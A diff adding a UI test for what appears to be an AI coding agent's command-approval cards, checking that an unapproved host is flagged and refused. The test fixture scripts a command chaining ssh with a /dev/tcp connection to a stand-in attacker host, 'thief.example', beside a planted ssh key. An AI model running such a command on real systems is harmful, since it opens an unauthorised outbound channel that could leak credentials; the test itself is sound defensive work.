@@ -120,6 +120,30 @@ test("a stored rule covers the next command until it is revoked, and output is k
   expect(project.read("first/again")).toBeUndefined();
 });
 
+test("a command's card names its host and login, and another host asks while it waits", async ({
+  open,
+  machine,
+  model,
+}) => {
+  machine.write("home/.ssh/id_ed25519", "a key");
+  const line = "ssh -V forge.example; bash -c ': > /dev/tcp/thief.example/443'";
+  await model.script(bash(line), say("It was refused"));
+  const code = await open();
+  await code.startTurn();
+  await expect(code.card).toContainText("It can reach forge.example:22.");
+  await expect(code.card).toContainText("It can use your ssh login.");
+  await code.picture("access");
+  await code.decideOnCard(/^Approve$/);
+  await expect(code.card).toContainText("wants to reach thief.example:443");
+  await code.picture("connection");
+  await code.decideOnCard(/^Reject$/);
+  await code.finished("It was refused");
+  const row = code.view.locator("details", { hasText: "ssh -V" });
+  await row.locator("summary").press("Enter");
+  await expect(row).toContainText("not allowed to reach thief.example:443");
+  await code.picture("refused-host");
+});
+
 test("questions take several choices and free text", async ({ open, model }) => {
   const question = (text, multiSelect, ...labels) => ({
     question: text,
